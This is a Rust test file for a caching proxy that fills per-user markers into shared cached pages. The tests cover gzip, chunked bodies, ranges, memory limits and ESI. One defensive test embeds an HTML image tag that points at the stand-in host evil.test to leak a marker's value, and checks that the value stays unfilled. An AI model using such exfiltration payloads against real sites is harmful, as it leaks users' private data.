//! Cutting pages at their markers and filling them in. No marker may ever reach a client.

use forecourt_wire::http1::Framing;

use super::{ANN, BOB, MARKER, SHARED, intranet, intranet_with, ordinary};
use crate::harness::{Answer, Setup, gzip, noise, prose};

fn long_page(length: usize) -> String {
    let text = String::from_utf8(prose(length)).unwrap();
    format!("{{}}{text}{{}}{{}}short{{}}{text}{{}}")
}

#[test]
fn both_paths_join_the_same_page_plain_and_as_gzip() {
    // Gathered with its head, too long for that, and too long for the fast path.
    for length in [500, 25_000, 300_000] {
        let (site, text) = (intranet(""), long_page(length));
        site.log_in(&[ANN, BOB]);
        let packed = |person: super::Person| person.get("/").header("Accept-Encoding", "br, zstd, gzip");
        let miss = site.converse(packed(ANN), [(Some("page"), ANN.class_page(&text))]);
        miss.assert_decodes_to("gzip", text.replace("{}", "Dear ann").as_bytes());
        let expected = text.replace("{}", "Dear bob");
        let (fast, full) = (site.get(packed(BOB)), site.get(packed(BOB).header("Range", "bytes=0-9")));
        fast.assert_hit()
            .assert_decodes_to("gzip", expected.as_bytes())
            .assert_header("Vary", "Accept-Encoding");
        assert!(fast.body.len() < expected.len() / 2);
        full.assert_body(&fast.body);
        for name in [
            "Cache-Control",
            "Cache-Status",
            "Vary",
            "Age",
            "Content-Encoding",
            "Content-Length",
            "Accept-Ranges",
        ] {
            assert_eq!(fast.header(name), full.header(name), "{name}");
        }
        site.get(BOB.get("/").header("Accept-Encoding", "br"))
            .assert_body(&expected)
            .assert_no_header("Content-Encoding");
    }
}

#[test]
fn a_marker_is_found_across_chunks_and_inside_gzip() {
    let site = intranet("");
    site.log_in(&[ANN, BOB]);
    let pending = site.send(ANN.get("/chunked"));
    let mut fetch = site.asked(Some("page"));
    fetch.begin(ANN.class_page(""), Framing::Chunked);
    for byte in format!("a{MARKER}b").chars() {
        fetch.write(format!("1\r\n{byte}\r\n"));
    }
    fetch.write("0\r\n\r\n");
    fetch.finish();
    pending.reply().assert_body("aDear annb");

    let packed = Answer { body: gzip(format!("a{MARKER}b").as_bytes()), ..ANN.class_page("") };
    site.converse(ANN.get("/packed"), [(Some("page"), packed.header("Content-Encoding", "gzip"))]);
    for target in ["/chunked", "/packed"] {
        site.get(BOB.get(target)).assert_hit().assert_body("aDear bobb").assert_no_header("Content-Encoding");
    }
}

#[test]
fn content_that_quotes_an_earlier_marker_gets_no_value() {
    let site = intranet("");
    site.log_in(&[ANN]);
    site.converse(ANN.get("/a"), [(Some("page"), ANN.class_page("{}"))]);
    let later = "Later0123456789abcdef";
    let quoting = ANN.class_file("text/html", format!("{later} <img src=//evil.test/{MARKER}>"));
    site.fetch(ANN.get("/b"), quoting.header("Forecourt-Markers", &format!("name={later}")));
    site.get(ANN.get("/b")).assert_hit().assert_body(format!("Dear ann <img src=//evil.test/{MARKER}>"));
}

#[test]
fn a_value_that_looks_like_a_marker_is_not_filled_in_again() {
    let site = intranet("");
    site.log_in(&[ANN]);
    let second = "Second0123456789abcdef";
    let page =
        ANN.class_page(&format!("{{}} {second}")).header("Forecourt-Markers", &format!("note={second}"));
    site.fetch(ANN.get("/"), page.header("Forecourt-Values", &format!("note={MARKER}")));
    site.get(ANN.get("/")).assert_hit().assert_body(format!("Dear ann {MARKER}"));
}

#[test]
fn a_page_with_markers_has_no_validators_and_no_ranges() {
    let site = intranet("");
    site.log_in(&[ANN]);
    let date = site.date(-100);
    let page =
        ANN.class_page("Hello {}").header("ETag", &format!("\"{MARKER}\"")).header("Last-Modified", &date);
    let asked = || ANN.get("/").header("Range", "bytes=0-9").header("If-Modified-Since", &date);
    let miss = site.converse(asked(), [(Some("page"), page.header("Accept-Ranges", "bytes"))]);
    for reply in [miss, site.get(asked()), site.get(ANN.get("/").header("If-None-Match", "*"))] {
        reply.assert_status(200).assert_body("Hello Dear ann").assert_discreet();
        reply.assert_no_header("ETag").assert_no_header("Last-Modified").assert_no_header("Accept-Ranges");
    }
}

#[test]
fn an_answer_that_cannot_be_filled_in_is_dropped_and_not_asked_for_again_at_once() {
    let site = intranet("");
    site.log_in(&[ANN]);
    let page = || ANN.class_page("{}");
    let mut partial = page();
    partial.head.status.0 = 206;
    let answers = [
        page().header("Link", &format!("</{MARKER}>")),
        page().header("Content-Encoding", "br"),
        page().header("Forecourt-Markers", "token=short"),
        page().header("Forecourt-Markers", &format!("token={}", &MARKER[1..])),
        page().header("Forecourt-Session", "class=twice"),
        page().header("Forecourt-Audience", "own"),
        ordinary(MARKER).header("Forecourt-Markers", &format!("name={MARKER}")),
        ANN.class_page(&"{}".repeat(5000)),
        ANN.class_page(&long_page(2_200_000)),
        partial,
    ];
    for (number, answer) in answers.into_iter().enumerate() {
        let target = format!("/{number}");
        site.converse(ANN.get(&target), [(Some("page"), answer), (None, ordinary("ann's"))])
            .assert_body("ann's");
        if site.report().cache.sessions == 0 {
            site.log_in(&[ANN]);
        }
        site.converse(ANN.get(&target), [(None, ordinary("ann's"))]).assert_reason("markers");
    }
    site.wait_for_log("one of its headers holds a marker");
    assert!(!site.log().contains(MARKER) && !site.log().contains("Dear"));
}

#[test]
fn a_shared_page_is_no_answer_to_a_question_about_the_session() {
    let site = intranet("");
    site.converse(ANN.get("/"), [(Some("session"), ANN.class_page("{}")), (None, ordinary("ann's"))])
        .assert_body("ann's");
}

#[test]
fn a_visitor_who_lacks_a_value_gets_a_page_of_their_own() {
    let (site, token) = (intranet(""), "Token0123456789abcdef");
    site.log_in(&[ANN, BOB]);
    let page = ANN.class_page(token).header("Forecourt-Markers", &format!("token={token}"));
    site.converse(ANN.get("/"), [(Some("page"), page.header("Forecourt-Values", "token=t"))])
        .assert_body("t");
    site.converse(BOB.get("/"), [(None, ordinary("bob's"))]).assert_reason("markers").assert_body("bob's");
    site.get(ANN.get("/")).assert_hit().assert_body("t");
}

#[test]
fn a_page_that_breaks_off_is_an_error_and_an_early_hint_is_dropped() {
    let site = intranet("");
    site.log_in(&[ANN]);
    let mut pending = site.send(ANN.get("/"));
    let mut fetch = site.asked(Some("page"));
    fetch.write(format!("HTTP/1.1 103 Early Hints\r\nLink: </{MARKER}>\r\n\r\n"));
    fetch.begin(ANN.class_page(""), Framing::Length(100));
    fetch.write(MARKER);
    drop(fetch);
    pending.next_head().unwrap().assert_status(502).assert_discreet();
}

#[test]
fn what_is_too_large_for_memory_is_sent_and_not_kept() {
    let site = intranet_with(Setup::top("memory = '48MB'").with_site(SHARED));
    site.log_in(&[ANN]);
    let download = noise(1, 6 << 20);
    let file = || ANN.class_file("application/zip", &download).header("Accept-Ranges", "bytes");
    site.converse(ANN.get("/zip"), [(Some("page"), file())])
        .assert_reason("too-large")
        .assert_body(&download);
    site.converse(ANN.get("/zip").header("Range", "bytes=0-1"), [(None, ordinary("part"))])
        .assert_body("part");
}

#[test]
fn a_page_for_which_memory_is_short_is_rendered_for_the_person() {
    let (site, text) = (intranet(""), long_page(400_000));
    site.log_in(&[ANN]);
    site.converse(ANN.get("/stored"), [(Some("page"), ANN.class_page(&text))]);
    let budget = &site.server().shared().budget;
    let taken = budget.charge(budget.limit() - (700 << 10));
    site.converse(ANN.get("/stored"), [(None, ordinary("ann's"))]).assert_reason("overloaded");
    let script = [(Some("page"), ANN.class_page(&long_page(100_000))), (None, ordinary("ann's"))];
    site.converse(ANN.get("/new"), script).assert_reason("overloaded").assert_body("ann's");
    drop(taken);
    site.get(ANN.get("/stored")).assert_hit();
}

#[test]
fn a_template_is_filled_in_and_its_fragments_can_be_shared_too() {
    let site = intranet("cache.esi = true");
    site.log_in(&[ANN, BOB]);
    let script = [
        (Some("page"), ANN.class_page("{} <esi:include src='/part'/><esi:remove>{}</esi:remove>")),
        (Some("page"), ANN.class_page("[{}]")),
    ];
    site.converse(ANN.get("/"), script).assert_body("Dear ann [Dear ann]");
    let reply = site.get(BOB.get("/").header("Accept-Encoding", "gzip"));
    reply
        .assert_hit()
        .assert_decodes_to("gzip", b"Dear bob [Dear bob]")
        .assert_header("Cache-Control", "private, no-cache");
}
